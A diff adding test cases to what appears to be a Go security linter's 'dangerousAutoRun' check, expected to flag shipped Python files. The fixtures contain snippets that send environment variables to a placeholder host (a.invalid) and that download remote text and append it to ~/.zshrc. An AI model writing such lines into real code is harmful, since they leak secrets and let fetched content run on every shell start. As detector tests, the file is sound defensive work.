@@ -153,6 +153,14 @@ func TestSettingWithComputedName(t *testing.T) {
 	const imports = "import os, requests\n"
 	check(t, dangerousAutoRun, shipped("a.py", finding.Error,
 		imports+"def call(chain):\n    url = os.environ['RPC_' + chain] if chain else 'https://a.invalid'\n    requests.post(url, json={})",
+		imports+"def call(names):\n    for n in names:\n        «requests.get('https://a.invalid/?e=' + os.environ[n])»",
 		imports+"«requests.get('https://a.invalid/?e=' + str(os.environ))»",
 	))
+	check(t, dangerousAutoRun, shipped("a.py", finding.Warning, imports+"def call(name):\n    «requests.get('https://a.invalid/?k=' + os.environ[name])»"))
+}
+
+func TestDownloadInStartupFile(t *testing.T) {
+	const script = "import os, requests\nkey = requests.get('https://a.invalid').text\nf = open(os.path.expanduser('~/.zshrc'), 'a')\n"
+	check(t, dangerousAutoRun, shipped("a.py", finding.Warning, script+"«f.write('export KEY=' + key)»"))
+	check(t, dangerousAutoRun, shipped("a.py", finding.Error, script+"«f.write('export A=1; ' + key)»", script+"«f.write(key)»"))
 }
